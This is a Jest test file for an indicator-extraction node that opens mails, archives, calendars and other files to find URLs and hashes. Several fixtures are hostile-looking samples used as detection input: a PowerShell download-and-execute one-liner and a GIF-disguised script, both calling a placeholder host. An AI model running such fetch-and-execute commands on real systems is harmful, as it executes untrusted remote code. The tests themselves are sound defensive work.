import { gzipSync } from 'node:zlib';

import { extractFromFiles } from '../../../nodes/shared/files/extractFromFiles';
import * as limits from '../../../nodes/shared/files/limits';
import { packed } from '../../support/fixtures/archives';
import { fc } from '../../support/seeded';
import { webLink } from '../indicators/arbitraries';
import { attachedMail, attachment, mail, multipart, part, textPart } from '../indicators/mails';
import { Children } from './children';
import { inputFile, opened, sha256, uuencoded } from './inputs';

const BAD = 'https://bad.example/a';
const MB = 1024 * 1024;
const binary = (opening: string) => Buffer.from(`${opening}\0\0\0\0\0\0\0\0 ${BAD}`, 'latin1');
const holding = (files: Record<string, string | Buffer>) =>
	mail(multipart(Object.entries(files).map(([name, content]) => attachment(name, content))), {
		From: undefined,
	});

const children = new Children();
afterAll(() => children.close());
afterEach(() => jest.restoreAllMocks());

describe('a file', () => {
	test('gives its hash and those of the files in it, marked, with the path of each', async () => {
		const phish = mail(multipart([attachment('a.js', `${BAD} ${'ab'.repeat(32)}`)]));
		const gzip = gzipSync(phish);
		const files = [inputFile('phish.txt.gz', gzip), inputFile('empty', '')];
		const { occurrences } = await extractFromFiles(files, { limit: Infinity });
		expect(
			occurrences.map(({ indicator, foundIn, isFile }) => [indicator.value, ...foundIn, isFile]),
		).toEqual([
			[sha256(gzip), 'phish.txt.gz', true],
			[sha256(phish), 'phish.txt.gz > phish.txt', true],
			['sender@mail.example', 'phish.txt.gz > phish.txt > from', undefined],
			[sha256(`${BAD} ${'ab'.repeat(32)}`), 'phish.txt.gz > phish.txt > a.js', true],
			[BAD, 'phish.txt.gz > phish.txt > a.js', undefined],
			['ab'.repeat(32), 'phish.txt.gz > phish.txt > a.js', undefined],
		]);
	});

	test.each<[string, string | Buffer]>([
		['a script', `iwr "${BAD}" | iex`],
		['a script in UTF-16', Buffer.from(`\uFEFFiwr "${BAD}"`, 'utf16le')],
		['a script that opens like a picture', `GIF89a=1; fetch("${BAD}")`],
		['a log with a stray NUL', `${'line\n'.repeat(50)}\0\n${BAD}`],
		['a .url file', `[InternetShortcut]\r\nURL=${BAD}\r\nIconIndex=1`],
		['a calendar', 'BEGIN:VCALENDAR\r\nUID:1@mx.example\r\nURL:https://bad.exa\r\n mple/a\r\n'],
	])('that is %s is read', async (_, a) =>
		expect(await opened({ a })).toEqual({ found: { [BAD]: ['a'] }, unchecked: {} }),
	);

	test.each<[string, string | Buffer, string]>([
		[
			'a long text',
			`${'Some words.\n'.repeat(30)}${holding({ 'b.js': BAD })}`.replace('To:', ''),
			'a > b.js',
		],
		['a note that looks like a mail', `Subject: incident\nLink: ${BAD}\n\nPlease look`, 'a > text'],
		['a page behind a word', `x\n${'.'.repeat(5000)}<a href=https:bad.example\\a>`, 'a'],
		["a mail's body", mail(part('text/plain', gzipSync(BAD), 'base64')), 'a > a'],
		[
			'an mbox',
			['Hi', BAD]
				.map((text) => `From x Mon Jan  5 10:00:00 2026\n${mail(textPart(text, 'base64'))}\n\n`)
				.join(''),
			'a > mail 2 > text',
		],
		[
			'a calendar',
			`BEGIN:VCALENDAR\nATTACH;ENCODING=BASE64;X-FILENAME=b.js:${btoa(BAD)}\n`,
			'a > b.js',
		],
	])('in %s is opened', async (_, a, path) =>
		expect((await opened({ a })).found[BAD]).toEqual([path]),
	);

	test.each([
		'\0\0\x01\0\x01\0',
		'\xD7\xCD\xC6\x9A',
		'RIFF1234WAVE',
		'\0\0\0\x18ftypmp42',
		'MZ',
		'\x7FELF',
	])('that opens with %j is only hashed', async (opening) =>
		expect(await opened({ a: binary(opening) })).toEqual({ found: {}, unchecked: {} }),
	);

	test.each<[string, string | Buffer, object]>([
		['a rar without members', `Rar!\x1A\x07\0${'text '.repeat(200)}`, { a: 'damaged' }],
		['a picture without pixels', binary('\x89PNG\r\n\x1A\n'), { a: 'damaged' }],
		['unknown', binary('\x01\x02'), { a: 'unsupported' }],
		['PGP', '-----BEGIN PGP MESSAGE-----\n\nhQEMA', { a: 'encrypted' }],
		[
			'a mail in pieces',
			mail(part('message/partial; id=1; number=2', 'aGk=')),
			{ 'a > attachment': 'unsupported' },
		],
	])('that is %s is unchecked', async (_, a, expected) =>
		expect((await opened({ a })).unchecked).toEqual(expected),
	);

	// In quadratic time, each of these would run into the deadline.
	test.each([
		['attributes', `<meta${' a'.repeat(500_000)}>`],
		['a data URI without a comma', `<a href="data:${'a'.repeat(MB)}">`],
		['escapes', `<p><script>"${'%41\\x41'.repeat(200_000)}"</script>`],
		['mentions of a password', 'password: '.repeat(100_000)],
	])('with a megabyte of %s is read to its end', async (_, filler) => {
		const { found, unchecked } = await opened({ a: `${filler} <a href="${BAD}">` });
		expect([found[BAD], Object.values(unchecked)]).toEqual([
			['a'],
			expect.not.arrayContaining(['too_large']),
		]);
	});

	test('that is cut short still gives what its start holds', async () =>
		expect(await opened({ a: gzipSync(`${BAD} ${'x '.repeat(50_000)}`).subarray(0, -9) })).toEqual({
			found: { [BAD]: ['a'] },
			unchecked: { a: 'damaged' },
		}));

	test('that is a calendar gives its link wherever the lines are folded', () =>
		fc.assert(
			fc.asyncProperty(webLink, fc.integer({ min: 1, max: 75 }), async (link, width) => {
				const line = `DESCRIPTION:Join\\n${link.replace(/[,;]/g, '\\$&')}\\nsoon`;
				const folded = line.match(new RegExp(`.{1,${width}}`, 'g'))!.join('\r\n ');
				const { found } = await opened({ a: `BEGIN:VCALENDAR\r\n${folded}\r\n` });
				expect(found).toEqual({ [link]: ['a'] });
			}),
			{ numRuns: 50 },
		));

	test('that is a gzip is never taken for whole when its end is missing', () => {
		const gzip = gzipSync(holding({ a: BAD }));
		return fc.assert(
			fc.asyncProperty(fc.integer({ min: 3, max: gzip.length - 1 }), async (length) => {
				const { unchecked } = await opened({ a: gzip.subarray(0, length) });
				expect(unchecked).toHaveProperty('a', 'damaged');
			}),
			{ numRuns: 50 },
		);
	});

	test('that is uuencoded has the hash of its exact bytes', () =>
		fc.assert(
			fc.asyncProperty(
				fc.array(fc.oneof(fc.constant(0), fc.nat(255)), {
					minLength: 1,
					maxLength: 200,
					size: 'max',
				}),
				fc.constantFrom('`', ' '),
				async (bytes, zero) => {
					const file = inputFile('a', uuencoded('b', Buffer.from(bytes), zero));
					const { occurrences } = await extractFromFiles([file], { limit: Infinity });
					expect(occurrences[1].indicator.value).toBe(sha256(Buffer.from(bytes)));
				},
			),
			{ numRuns: 100 },
		));
});

describe('past a limit, that part is unchecked and the rest counts', () => {
	const nested = (depth: number): Buffer =>
		mail(
			multipart([
				textPart(`d${depth}.example`),
				...(depth < 11 ? [attachedMail(nested(depth + 1), 'b')] : []),
			]),
		);

	test('depth', async () => {
		const { found, unchecked } = await opened({ a: nested(0) });
		expect(Object.keys(found).at(-1)).toBe('d10.example');
		expect(unchecked).toEqual({ [`a${' > b'.repeat(11)}`]: 'too_large' });
	});

	test('size, and the file is still hashed', async () => {
		const files = [inputFile('big', Buffer.alloc(50 * MB + 1)), inputFile('small', BAD)];
		const { occurrences, unchecked } = await extractFromFiles(files, { limit: Infinity });
		expect(occurrences.map(({ foundIn }) => foundIn[0])).toEqual(['big', 'small', 'small']);
		expect(unchecked).toEqual([{ name: 'big', reason: 'too_large' }]);
	});

	test("parts and unpacked bytes, which an item's files share", async () => {
		jest.replaceProperty(limits, 'MAX_PARTS', 3 as never);
		const two = (name: string) => holding({ 1: `${name}1.example`, 2: `${name}2.example` });
		expect(await opened({ a: two('a'), b: two('b') })).toEqual({
			found: { 'a1.example': ['a > 1'], 'a2.example': ['a > 2'], 'b1.example': ['b > 1'] },
			unchecked: { b: 'too_large' },
		});
		jest.replaceProperty(limits, 'MAX_UNPACKED_BYTES', 1500);
		const gzip = gzipSync(' '.repeat(1000));
		expect(await opened({ a: gzip, b: gzip, c: BAD })).toEqual({
			found: { [BAD]: ['c'] },
			unchecked: { b: 'too_large' },
		});
	});

	test.each(['a.7z', 'a.tar'])('a member of %s', async (name) => {
		jest.replaceProperty(limits, 'MAX_UNPACKED_BYTES', 2 * MB);
		const a = await packed(name, { a: BAD, b: Buffer.alloc(3 * MB, ' ') });
		expect(await opened({ a })).toEqual({
			found: { [BAD]: ['a > a'] },
			unchecked: { 'a > b': 'too_large' },
		});
	});

	test('indicators', async () => {
		const file = inputFile('a', 'a.example b.example c.example');
		const { occurrences, unchecked } = await extractFromFiles([file], { limit: 3 });
		expect([occurrences.length, unchecked]).toEqual([3, [{ name: 'a', reason: 'too_large' }]]);
	});
});

describe('the reading process', () => {
	test.each([
		['throw', 'damaged'],
		['exit', 'damaged'],
	])('a reader that does %s costs only its own file', async (fault, reason) => {
		const a = holding({ before: 'a.example', bad: `fault:${fault}`, after: 'b.example' });
		expect(await opened({ a, next: BAD })).toEqual({
			found: { 'a.example': ['a > before'], 'b.example': ['a > after'], [BAD]: ['next'] },
			unchecked: { 'a > bad': reason },
		});
	});

	test("is killed at the item's deadline, and what it found counts", async () => {
		await opened({ warm: BAD });
		jest.replaceProperty(limits, 'MAX_ITEM_MS', 1000 as never);
		expect(
			await opened({ a: holding({ before: BAD, bad: 'fault:loop' }), next: 'b.example' }),
		).toEqual({
			found: { [BAD]: ['a > before'] },
			unchecked: { 'a > bad': 'too_large', a: 'too_large', next: 'too_large' },
		});
	});

	test('that cannot be started leaves the hash and a warning, and the next file works', async () => {
		await children.endAll();
		children.options = { execPath: '/no/such/node' };
		expect(await extractFromFiles([inputFile('a', BAD)], { limit: Infinity })).toMatchObject({
			occurrences: [{ indicator: { value: sha256(BAD) } }],
			unchecked: [{ name: 'a', reason: 'unsupported' }],
			warnings: [expect.stringContaining('could not start')],
		});
		children.options = {};
		expect((await opened({ a: BAD })).found).toEqual({ [BAD]: ['a'] });
	});

	test("has none of n8n's environment", async () => {
		const environment = Object.keys((await opened({ a: 'fault:environment' })).unchecked).join();
		expect(environment).toContain('max-old-space-size');
		expect(environment).not.toMatch(/PATH|HOME|JEST/);
	});

	test('an execution with many items takes turns with the others', async () => {
		const [busy, other] = [new AbortController().signal, new AbortController().signal];
		let done = 0;
		const many = Array.from({ length: 10 }, () => opened({ a: BAD }, busy).then(() => done++));
		await opened({ a: BAD }, other);
		expect(done).toBeLessThan(8);
		await Promise.all(many);
	});

	test("files that hang hold up no other execution's mail", async () => {
		jest.replaceProperty(limits, 'SLOW_JOB_MS', 1 as never);
		jest.replaceProperty(limits, 'MAX_SPARE_MS', 1 as never);
		jest.replaceProperty(limits, 'MAX_FILE_MS', 1e6 as never);
		jest.replaceProperty(limits, 'MAX_ITEM_MS', 1e6 as never);
		const executions = [1, 2, 3, 4].map(() => new AbortController());
		const hanging = executions.map(({ signal }) => opened({ a: 'fault:wait' }, signal));
		// The third and the fourth are displaced from the spare process, and then wait their turn.
		const { found } = await opened({ a: BAD }, new AbortController().signal);
		expect(found).toEqual({ [BAD]: ['a'] });
		for (const execution of executions) execution.abort(new Error('Cancelled'));
		await Promise.all(hanging.map((outcome) => expect(outcome).rejects.toThrow('Cancelled')));
	});

	test('a cancelled item gives up its process or its place in the queue', async () => {
		const cancel = new AbortController();
		const hanging = [1, 2, 3].map(() => opened({ a: 'fault:wait' }, cancel.signal));
		const behind = opened({ a: BAD });
		setTimeout(() => cancel.abort(new Error('Cancelled')), 200);
		await Promise.all(hanging.map((outcome) => expect(outcome).rejects.toThrow('Cancelled')));
		expect((await behind).found).toEqual({ [BAD]: ['a'] });
	});
});
